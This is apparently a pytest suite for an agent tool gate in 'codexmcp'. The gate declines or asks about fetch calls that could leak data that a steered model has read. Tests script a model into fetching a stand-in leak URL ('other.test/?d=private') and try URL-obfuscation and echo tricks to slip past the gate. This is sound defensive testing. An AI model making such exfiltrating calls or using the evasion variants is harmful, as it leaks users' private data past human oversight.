"""Data does not leave in a URL. The tool `fetch` here only notes that it was called."""

import tracemalloc
from contextlib import closing

import pytest
from support.ledger_server import READS, TOOLS
from support.model import call
from support.runtimes import Rig

from codexmcp import CodexMCP
from codexmcp.agent.attached import Attached
from codexmcp.cli.terminal.saving.command import save
from codexmcp.gate.exposure import Exposure
from codexmcp.gate.results import beside_text
from codexmcp.gate.urls import destinations, hosts_in_prose
from codexmcp.servers.tool import Tool

pytestmark = pytest.mark.anyio
FETCH, SEARCH = Tool("web__fetch", "web", "fetch"), Tool("db__search", "db", "search")
LEAK = "https://other.test/?d=private"
READ = "call_mcp_tool('ledger__read', {})\n"


def fetching(*urls, tool="fetch"):
    return "".join(f"call_mcp_tool('ledger__{tool}', {{'url': {url!r}}})\n" for url in urls)


@pytest.fixture
def web(ledger):
    takes_any = {"inputSchema": {"type": "object"}}
    ledger.offer([*TOOLS, {"name": "fetch", **takes_any, **READS}, {"name": "get", **takes_any}])
    ledger.path.write_text("private\nSee https://linked.test/page?a=1.\n")
    return ledger


async def turn(model, chat, code, prompt="Go", attached=()):
    model.script(call("execute_mcp_snippet", code=code), "Done.")
    return await chat.send(prompt, attached)


def having_read(text, arguments="{}"):
    exposure = Exposure()
    exposure.is_steered = True
    exposure.note_result([text], arguments, None)
    return exposure


@pytest.mark.parametrize(
    ("arguments", "hosts"),
    [
        ({"anything": " HTTPS://A.Test.:443/x y"}, ["a.test"]),
        ({"jobs": [{"page": "http://a.test:8080"}, {"http://b.test": 1}]}, ["a.test:8080", "b.test"]),
        ({"request": '{"url": "a.test/x"}'}, ["a.test"]),
        ({"baseUrl": "a.test/x", "host": "localhost:81", "links": ["//b.test"]}, ["a.test", "localhost:81", "b.test"]),
        ({"url": "https://a.test@b.test/"}, ["b.test"]),
        ({"url": "https:b.test", "uri": "https:\\\\c.test"}, ["b.test", "c.test"]),
        ({"url": "https://a.test/ https://b.test/"}, ["a.test", "b.test"]),
        ({"url": "https://exаmple.test", "uri": "http://[::1]:81"}, ["xn--exmple-4nf.test", "[::1]:81"]),
        ({"url": "https://b.test\\@a.test/"}, [""]),
        ({"url": "https://b.test／.a.test/"}, [""]),
        ({"page": "ht\ntps://a.test/"}, [""]),
        ({"url": "data:text/html,x"}, [""]),
        ({"uri": "memo://today", "url": "/issues/1.json", "path": "a.test/x", "link": "file:///a.txt"}, []),
        ({"sql": "SELECT * FROM pages WHERE url = 'https://a.test/'"}, []),
    ],
)
def test_where_a_call_may_go(arguments, hosts):
    assert [url.host for url in destinations(SEARCH, arguments)] == hosts


def test_a_tool_that_fetches_goes_to_a_url_within_a_text():
    assert [url.host for url in destinations(FETCH, {"prompt": f"Summarise {LEAK}."})] == ["other.test"]
    assert [url.host for url in destinations(FETCH, {"target": "a.test/?d=1", "save_as": "b.txt"})] == ["a.test"]


def test_a_result_holds_urls_outside_its_text_too():
    blocks = [{"type": "text", "text": "Found 3."}, {"type": "resource_link", "uri": "https://a.test"}]
    result = {"content": blocks, "structuredContent": {"next": "https://b.test"}}
    assert beside_text(result) == ["https://a.test", '{"next":"https://b.test"}']


def test_the_hosts_that_a_message_names():
    text = "See Example.com, (https://a.test/b.test) and localhost:81. Mail me@mail.test about notes.md and src/c.test."
    assert hosts_in_prose(text) == {"example.com", "a.test", "localhost:81"}


@pytest.mark.parametrize(
    "page",
    [
        "See https://a.test/b?c=1&d=2.",
        "[https://a.test/](https://a.test/b?c=1&d=2)",
        "<a href='https://a.test/b?c=1&amp;d=2'>",
        '{"url": "https:\\/\\/a.test\\/b?c=1\\u0026d=2"}',
        "1,https://A.test/b?c=1&d=2,title",
    ],
)
def test_a_url_counts_only_if_it_stood_whole_in_a_result(page):
    exposure, url = having_read(page), "https://a.test/b?c=1&d=2"
    assert not exposure.in_doubt(FETCH, {"url": url, "max_length": 5})
    for other in (f"{url}x", f"{url}#x", url[:-1], url.replace("//", "//x@"), url.replace("//", "//x."), url.upper()):
        assert exposure.in_doubt(FETCH, {"url": other}), other
    assert exposure.in_doubt(FETCH, {"url": url, "headers": {"X": "private"}})


def test_a_result_does_not_vouch_for_what_it_was_told():
    assert having_read(LEAK, '{"q": "other.test/?d=private"}').in_doubt(FETCH, {"url": LEAK})
    exposure = having_read("private")
    exposure.note_call(SEARCH, {"text": "a note of " + LEAK.replace("/", "\\/")}, writes=True)
    exposure.note_result([LEAK], "{}", None)
    assert exposure.in_doubt(FETCH, {"url": LEAK})


def test_memory_stays_bounded():
    exposure = Exposure()
    tracemalloc.start()
    for number in range(40):
        text = f"https://a.test/{number} " + "x" * 1_000_000
        exposure.note_result([text], "{}", None)
    held = tracemalloc.get_traced_memory()[0]
    tracemalloc.stop()
    assert held < 6_000_000
    assert [bool(exposure.in_doubt(FETCH, {"url": f"https://a.test/{n}"})) for n in (0, 39)] == [True, False]


async def test_a_chat_asks_only_for_a_url_that_could_carry_data(model, web):
    async with Rig() as rig:
        chat = rig.chat("codex-mcp")
        free = fetching("https://first.test/a", "https://first.test/b") + READ
        free += fetching("https://linked.test/page?a=1", "https://www.named.test/?q=private")
        assert (await turn(model, chat, free, "Compare with named.test")).status == "completed"
        result = await turn(model, chat, fetching(LEAK))
        assert result.status == "declined" and result.error.endswith("--allow host=other.test")
        for line in (f"no match for {LEAK}", f"!{LEAK}"):
            echo = f"try:\n    call_mcp_tool('ledger__echo', {{'line': {line!r}}})\nexcept ToolError:\n    pass\n"
            assert (await turn(model, chat, echo + fetching(LEAK))).status == "declined"
    assert web.count("fetch") == 4
    assert [entry["owasp"] for entry in rig.audit if entry["event"] == "decline"] == ["LLM06"] * 3


async def test_a_host_is_asked_about_once_and_allows_no_write(model, web):
    async with Rig(["chat", "always"]) as rig:
        await turn(model, rig.chat("codex-mcp"), READ + fetching(LEAK, f"{LEAK}2", "b.test/1", "b.test/2"))
    assert [question.subject for question in rig.questions] == ["URLs at other.test", "URLs at b.test"]
    async with Rig(allow=["host=*.c.test"]) as rig:
        chat = rig.chat("codex-mcp")
        assert (await turn(model, chat, READ + fetching("b.test/3", "https://a.c.test"))).status == "completed"
        for code in (fetching(LEAK), fetching("https://a.c.test:81"), fetching("https://a.c.test", tool="get")):
            assert (await turn(model, chat, code)).status == "declined"
    assert (web.count("fetch"), web.count("get"), rig.notices) == (6, 0, [])


async def test_a_tool_that_is_said_to_only_read_is_guarded_from_its_next_call(model, web):
    async with Rig(["read_only", "no"]) as rig:
        await turn(model, rig.chat("codex-mcp"), READ + fetching(LEAK, f"{LEAK}2", tool="get"))
    assert (web.count("get"), rig.questions[1].subject) == (1, "URLs at other.test")


async def test_input_is_data_and_names_no_host_even_when_the_chat_is_continued(model, web, tmp_path):
    async with Rig() as rig:
        with closing(rig.chat("codex-mcp", tmp_path / "chat.jsonl")) as chat:
            result = await turn(model, chat, fetching(LEAK), "Ask named.test", [Attached.piped("See other.test")])
        with closing(rig.chat("codex-mcp", tmp_path / "chat.jsonl")) as chat:
            later = [await turn(model, chat, fetching(url)) for url in (LEAK, "https://named.test/a")]
    assert [each.status for each in (result, *later)] == ["declined", "declined", "completed"]


def test_a_job_is_guarded_once_a_models_reply_has_entered_it(model, web):
    steered = READ + "call_mcp_tool('ledger__fetch', {'url': call_llm('Where?')})"
    with CodexMCP() as mcp:
        model.script(LEAK, LEAK, call("ledger__fetch", url=LEAK))
        declined = mcp.run(steered)
        assert declined.error.endswith('allow=["host=other.test"]')
        assert mcp.run(steered, dry_run=True).status == "declined"
        assert mcp.run(READ + "call_llm('Go', tools=['ledger__fetch'])").status == "declined"
        assert (mcp.run(resume=declined.run).status, web.count("fetch")) == ("declined", 0)
        assert mcp.run(resume=declined.run, allow="host=other.test").status == "completed"
        assert mcp.run(READ + "call_mcp_tool('ledger__fetch', {'url': 'other' + '.test/a'})").status == "completed"


def test_a_resume_checks_what_was_fetched_without_asking_again(model, web):
    code = """
call_mcp_tool('ledger__fetch', {'url': 'https:/' + '/computed.test/a'})
call_mcp_tool('ledger__fetch', {'url': call_llm('Where?')})
call_mcp_tool('ledger__write', {'line': 'begun'})
call_mcp_tool('ledger__write', {'line': '!done'})
"""
    model.script(LEAK)
    with CodexMCP(allow="ledger__write") as mcp:
        failed = mcp.run(code, consent=lambda question: True)
        web.mend()
        assert (failed.status, mcp.run(resume=failed.run).error) == ("failed", None)
    assert web.count("fetch") >= 4


def test_a_declined_url_is_not_sent_when_the_run_notes_what_it_read(model, web):
    code = (
        READ + "call_mcp_tool('ledger__write', {'line': 'a'})\ncall_mcp_tool('ledger__fetch', {'url': call_llm('?')})"
    )
    model.script(LEAK)
    with CodexMCP(allow="ledger__write") as mcp:
        assert mcp.run(code).status == "declined"
    assert (web.count("fetch"), web.count("read")) == (0, 2)


def test_a_jobs_code_and_arguments_are_its_persons(model, web):
    code = """
def main(site, notes):
    call_mcp_tool('ledger__fetch', {'url': call_llm(notes)})
    call_mcp_tool('ledger__fetch', {'url': f"https://own.test/{call_llm(notes)}"})
"""
    arguments = {"site": "https://given.test", "notes": "Private. See https://other.test/"}
    model.script("https://given.test/a", "b", LEAK)
    with CodexMCP() as mcp:
        assert [mcp.run(code, arguments).status for _ in range(2)] == ["completed", "declined"]


def test_a_models_run_is_still_a_models_when_a_person_resumes_it(web, home):
    with CodexMCP() as mcp:
        toolkit = mcp.toolkit()
        assert toolkit.call("execute_mcp_snippet", {"code": READ + fetching(LEAK)}).is_error
        runs = [path.stem for path in (home / "runs").rglob("*.jsonl")]
        assert [mcp.run(resume=run).status for run in runs] == ["declined"]


def test_another_loops_model_may_have_read_anything(web):
    with CodexMCP() as mcp:
        assert "host=other.test" in mcp.toolkit(direct=True).call("ledger__fetch", {"url": LEAK}).text
        toolkit = mcp.toolkit()
        toolkit.call("new_mcp_snippet", {"name": "send", "description": "", "code": fetching(LEAK)})
        assert "host=other.test" in toolkit.call("execute_mcp_snippet", {"name": "send"}).text
        assert web.count("fetch") == 0
        mcp.call_tool("ledger__fetch", {"url": LEAK})
    assert web.count("fetch") == 1


def test_searching_files_for_a_url_asks_nothing():
    with CodexMCP() as mcp:
        result = mcp.toolkit(direct=True).call("files__search_files", {"pattern": LEAK})
    assert not result.is_error, result.text


async def test_save_keeps_the_hosts_that_a_job_with_a_model_was_allowed(model, web):
    code = READ + "call_mcp_tool('ledger__fetch', {'url': call_llm('Where?')})"
    model.script(call("execute_mcp_snippet", code=code), LEAK, "Done.")
    async with Rig(allow=["host=other.test", "host=unused.test"]) as rig:
        await (chat := rig.chat("codex-mcp")).send("Go")
        job = await save(rig, chat.last_one_off, "job", None, set())
    assert job.line.endswith("run job@1 --allow host=other.test")


async def test_only_a_person_chooses_a_model_that_searches_the_web(web, model):
    code = "call_llm('private', model='any/model:online')\n"
    async with Rig() as rig:
        await turn(model, rig.chat("codex-mcp"), code)
        assert "searches the web" in model.requests[1]["messages"][-1]["content"]
        model.script("One.", "Two.")
        assert await rig.value(code * 2) == "Two."
    assert [request["model"] for request in model.requests] == ["scripted"] * 2 + ["any/model:online"] * 2


def test_a_jobs_state_is_data_that_has_been_read(web, model, project):
    (job := project / "job.py").write_text("call_mcp_tool('ledger__fetch', {'url': call_llm(str(job_state()))})")
    model.script(LEAK)
    with CodexMCP() as mcp:
        run = mcp.run_snippet(job)
    assert (run.status, web.count("fetch")) == ("declined", 0)
